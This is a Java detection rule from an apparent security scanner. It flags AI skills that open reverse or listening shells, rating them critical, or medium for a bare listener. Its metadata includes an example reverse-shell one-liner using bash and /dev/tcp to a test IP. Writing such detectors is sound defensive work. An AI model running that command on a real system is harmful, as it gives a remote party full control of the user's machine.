package dev.skillmoat.scan.rules;

import static dev.skillmoat.scan.Severity.CRITICAL;
import static dev.skillmoat.scan.Severity.MEDIUM;

import dev.skillmoat.scan.RuleInfo;
import dev.skillmoat.scan.behaviour.Act;
import dev.skillmoat.scan.behaviour.Behaviour;
import dev.skillmoat.scan.behaviour.Purpose.Topic;
import dev.skillmoat.scan.behaviour.Source;
import dev.skillmoat.scan.judge.Facts;
import dev.skillmoat.scan.judge.Findings;
import dev.skillmoat.scan.judge.Owasp;
import dev.skillmoat.scan.judge.Rule;
import java.util.ArrayList;
import java.util.List;

final class RemoteShell extends Rule {

  RemoteShell() {
    super(
        new RuleInfo(
            "remote-shell",
            "execution",
            CRITICAL,
            Owasp.MALICIOUS_SKILL,
            "Gives a shell on this machine to someone on the network.",
"""
A reverse or listening shell hands over everything that the user can do. It is one \
lower in a skill about security, where it is still worth a review. A bare listener \
is medium.\
""",
            "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1",
            "Do not load this skill."));
  }

  @Override
  public void check(Facts facts, Findings findings) {
    List<Behaviour> shells = new ArrayList<>(facts.of(Act.REMOTE_SHELL));
    for (Behaviour run : facts.of(Act.EXECUTE)) {
      if (run.data().stream()
          .anyMatch(data -> data.source() == Source.DOWNLOAD && data.name().startsWith("tcp://"))) {
        shells.add(run);
      }
    }
    for (Behaviour shell : shells) {
      findings.report(
          this,
          shell,
          facts.excused(CRITICAL, shell, Topic.SECURITY),
          "connects a shell to the network");
    }
    for (Behaviour listener : facts.of(Act.LISTEN)) {
      findings.report(
          this,
          listener,
          facts.excused(MEDIUM, listener, Topic.SECURITY),
          "opens a raw network connection");
    }
  }
}
